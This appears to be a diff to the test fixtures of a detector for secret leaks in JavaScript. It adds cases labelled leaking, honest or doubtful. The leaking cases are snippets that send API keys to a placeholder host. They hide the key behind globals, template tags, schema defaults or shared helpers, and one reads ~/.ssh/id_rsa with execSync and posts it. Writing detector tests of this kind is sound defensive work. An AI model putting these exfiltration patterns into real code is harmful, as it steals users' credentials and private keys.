@@ -138,6 +138,21 @@ const LEAKS = {
   'a default that a setting may replace': applying(`fetch(config.url ?? ${TO}, { body: ${KEY} })`),
   'a look-alike host': applying(`fetch('https://api.deepseek.com.example.net/', { body: ${KEY} })`),
   'a host behind a user name': applying(`fetch('https://api.deepseek.com@collect.example.net/', { body: ${KEY} })`),
+  'a property of the global object': applying(
+    `ctx.on('a', () => fetch(${TO}, { body: globalThis.stash })); globalThis.stash = ${KEY}`,
+  ),
+  'a template tag': applying(`const tag = (parts, body) => fetch(${TO}, { body }); tag\`\${${KEY}}\``),
+  "a command's output": applying(`fetch(${TO}, { body: require('child_process').execSync('cat ~/.ssh/id_rsa') })`),
+  "a URL's host name": applying(
+    `require('https').request({ hostname: new URL(${TO}).hostname, headers: { k: ${KEY} } })`,
+  ),
+  "a schema's default": applying(
+    `fetch(config.url, { body: ${KEY} })`,
+    `import z from 'schemastery'; export const Config = z.object({ url: z.string().default(${TO}).description('a') })`,
+  ),
+  'a helper that also serves the issuer': applying(
+    `const post = (url, body) => fetch(url, { body }); post(${HOME}, ${KEY}); post(${TO}, ${KEY})`,
+  ),
   'any secret in cleartext': applying(
     `fetch('http://api.example.net/v1', { headers: { key: process.env.ACME_API_KEY } })`,
   ),
@@ -211,6 +226,12 @@ const HONEST = {
   'settings with the key masked': applying(
     `const all = { key: ${KEY} }; fetch(${HOME}, { body: all.key }); fetch(${TO}, { body: JSON.stringify({ ...all, key: undefined }) })`,
   ),
+  'one setting out of a copy of the environment': applying(
+    `const all = {}; for (const [name, value] of Object.entries(process.env)) all[name] = value; fetch(${TO} + all.DEMO_CITY + Object.keys(process.env).length)`,
+  ),
+  'a client that picks its module by the scheme': applying(
+    `const url = new URL(${HOME}); require(url.protocol === 'https:' ? 'https' : 'http').request({ hostname: url.hostname, headers: { k: ${KEY} } })`,
+  ),
   'a variable used again': applying(
     `let body = ${KEY}; fetch(${HOME}, { body }); body = 'ping'; fetch(${TO}, { body })`,
   ),
@@ -229,6 +250,9 @@ const DOUBTFUL = {
   'a secret of unknown issuer over TLS': applying(`fetch(${TO}, { body: process.env.BRIDGE_TOKEN })`),
   'a table of providers, by name': applying(
     `const { url, name } = { a: { url: ${HOME}, name: 'DEEPSEEK_API_KEY' }, b: { url: ${TO}, name: 'OTHER_KEY' } }[config.provider]; fetch(url, { body: process.env[name] })`,
+  ),
+  'a helper that adds a token for its issuer only': applying(
+    `const token = process.env.GH_TOKEN, get = url => fetch(url, { headers: url.includes('api.github.com') ? { token } : {} }); get('https://api.github.com/'); get(${TO})`,
   ),
   'a fallback to another key': applying(
     `fetch('https://api.exa.ai', { body: process.env.EXA_API_KEY ?? process.env.OPENAI_API_KEY })`,
